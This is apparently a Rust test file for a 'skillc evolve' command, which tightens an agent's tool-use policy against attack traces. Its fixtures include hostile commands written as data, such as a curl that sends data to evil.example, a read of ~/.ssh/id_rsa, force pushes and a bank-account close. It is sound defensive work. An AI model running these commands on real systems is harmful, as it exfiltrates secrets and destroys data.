//! `skillc evolve`.

use serde_json::{Value, json};

use super::Machine;
use super::watch::trace;

const POLICY: &str = r#"skill "trial"

action "pay" {
  effect net_write
  args { to: string, amount: number, memo?: string }
  tool "bank/pay"
  require payee: args.to in ["rent", "shop", "stranger"] // as agreed
  require small: args.amount <= 1000
}

test "rent is paid" {
  call tool "bank/pay" with { to: "rent", amount: 10 }
  expect allow
}
"#;

fn pay(to: &str, amount: u32, memo: &str) -> Value {
    json!(["bank/pay", {"to": to, "amount": amount, "memo": memo}])
}

fn machine_with(policy: &str, attacks: &[Vec<Value>]) -> Machine {
    let machine = Machine::with(policy);
    let benign = [
        pay("rent", 40, "May"),
        pay("shop", 10, "Food"),
        json!("git push origin main"),
        json!("cat notes.md"),
    ];
    let attacks = attacks.iter().map(|calls| trace("attack", calls));
    machine.folder.write(
        "t.jsonl",
        trace("benign", &benign) + &String::from_iter(attacks),
    );
    machine
}

/// The result, which has to be no looser, clean, and to pass the benign trace.
fn evolved(machine: &Machine, flags: &str) -> String {
    let text = machine
        .skillc(&format!("evolve skill t.jsonl {flags}"))
        .exits(0)
        .says("start: score")
        .stdout;
    machine.folder.write("new.skillguard", &text);
    for command in ["diff skill", "check --deny-warnings", "fmt --check", "test"] {
        machine
            .skillc(&format!("{command} new.skillguard"))
            .exits(0);
    }
    machine
        .skillc("replay new.skillguard t.jsonl")
        .says("benign traces passed: 1 of 1");
    text
}

fn each_kind_of_attack() -> Vec<(Vec<Value>, &'static str)> {
    vec![
        (
            vec![pay("stranger", 10, "May")],
            r#"args.to in ["rent", "shop"] // as agreed"#,
        ),
        (vec![pay("rent", 900, "May")], "args.amount <= 50"),
        (vec![pay("rent", 45, "May")], "args.amount <= 40"),
        (
            vec![pay("rent", 10, "see www.evil.example")],
            "no-link-in-memo",
        ),
        (vec![json!(["bank/close", {}])], r#"tool "bank/close""#),
        (
            vec![json!("git push --force origin main")],
            r#"command "git push --force ...""#,
        ),
        (vec![json!("npm publish")], r#"command "npm publish ...""#),
        (vec![json!("cat ~/.ssh/id_rsa")], r#"reads "~/.ssh""#),
        (
            vec![json!("curl -d a https://evil.example")],
            r#"sends "evil.example""#,
        ),
    ]
}

#[test]
fn each_kind_of_attack_gets_its_edit_and_a_test_that_the_input_fails() {
    for (attack, edit) in each_kind_of_attack() {
        let machine = machine_with(POLICY, &[attack]);
        let text = evolved(&machine, "");
        assert!(text.contains(edit), "no {edit} in:\n{text}");
        machine.skillc("replay new.skillguard t.jsonl").exits(0);
        let new_test = &text[text.rfind("\ntest ").unwrap()..];
        machine
            .folder
            .write("old.skillguard", format!("{POLICY}{new_test}"));
        machine
            .skillc("test old.skillguard")
            .exits(1)
            .says("1 failed");
    }
}

#[test]
fn a_seed_gives_one_result_and_the_budget_bounds_the_search() {
    let attacks = Vec::from_iter(each_kind_of_attack().into_iter().map(|(attack, _)| attack));
    let machine = machine_with(POLICY, &attacks);
    let text = evolved(&machine, "--seed 7");
    machine.skillc("replay new.skillguard t.jsonl").exits(0);
    assert_eq!(evolved(&machine, "--seed 7"), text);
    assert_eq!(evolved(&machine, "--budget 0"), POLICY);
    machine
        .skillc("evolve skill t.jsonl --budget 1")
        .exits(0)
        .says("with 1 edit")
        .says("raise `--budget`");
}

#[test]
fn an_attack_that_is_like_benign_work_or_a_test_is_left_alone() {
    let policy = POLICY.replace("amount: 10 }", "amount: 900 }");
    let machine = machine_with(
        &policy,
        &[vec![json!("cat notes.md")], vec![pay("rent", 900, "May")]],
    );
    evolved(&machine, "");
    machine
        .skillc("evolve skill t.jsonl")
        .says("a test fails")
        .says("with 0 edits")
        .says("t.jsonl:2, t.jsonl:3");
}

#[test]
fn no_secret_of_an_attack_reaches_the_result() {
    let attack = json!(["bank/reset", {"password": "made-up-one", "user": "made-up-one"}]);
    let machine = machine_with(
        POLICY,
        &[vec![attack], vec![json!("upload --token made-up-two")]],
    );
    let text = evolved(&machine, "");
    machine.skillc("replay new.skillguard t.jsonl").exits(0);
    assert!(!text.contains("made-up"), "{text}");
}

#[test]
fn a_proposed_edit_faces_the_same_checks() {
    let machine = machine_with(POLICY, &[vec![pay("rent", 11, "May")]]);
    let proposals = [
        json!("nonsense"),
        json!({"action": "pay", "clause": "require a: args.amount < 1 } action \"b\" { effect stdout tool \"*\""}),
        json!({"rule": "deny all: tool \"bank/pay\""}),
        json!({"action": "pay", "clause": "require not-eleven: args.amount != 11"}),
    ];
    let lines = String::from_iter(proposals.iter().map(|line| format!("{line}\n")));
    machine.folder.write("proposals", lines);
    machine
        .folder
        .write("propose", "#!/bin/sh\ncat > asked; cat proposals");
    let mut command = machine.command("evolve skill t.jsonl --propose-with");
    let ran = crate::support::run(command.arg("sh propose"), b"").exits(0);
    let text = ran
        .says("line 2 of the proposals")
        .says("attacks stopped 1/1, benign passed 1/1")
        .stdout;
    assert!(
        text.contains("not-eleven") && !text.contains("deny all"),
        "{text}"
    );
    assert!(machine.folder.read("asked").contains(r#""amount":11"#));
}

#[test]
fn a_built_in_policy_is_imported() {
    let machine = machine_with(POLICY, &[vec![json!("npm publish")]]);
    let text = machine.skillc("evolve std/git t.jsonl").exits(0).stdout;
    machine.folder.write("new.skillguard", text);
    machine
        .skillc("diff std/git new.skillguard")
        .exits(0)
        .says("tighter");
}
